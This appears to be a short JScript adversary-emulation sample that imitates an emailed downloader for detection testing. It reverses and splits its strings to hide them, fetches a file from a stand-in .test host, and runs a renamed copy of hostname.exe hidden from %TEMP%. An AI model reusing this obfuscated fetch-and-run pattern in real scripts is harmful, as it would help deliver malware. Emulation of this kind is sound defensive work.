// Imitates a mailed downloader: builds its strings from pieces, fetches a stage, and runs a stand-in in its place.
// T1204.002 T1059.007 T1027.010 T1105
function turn(text) { return text.split("").reverse().join(""); }
var shell = new ActiveXObject(turn("llehS.tpircSW"));
var web = new ActiveXObject("MSX" + "ML2.XML" + "HTTP");
web.open("GET", turn("tad.1/tset.gnillib-eciovni//:ptth"), false);
web.send();
var target = shell.ExpandEnvironmentStrings("%TEMP%") + "\\k83hd.exe";
new ActiveXObject("Scripting.FileSystemObject").CopyFile("C:\\Windows\\System32\\hostname.exe", target);
shell.Run('"' + target + '"', 0, true);
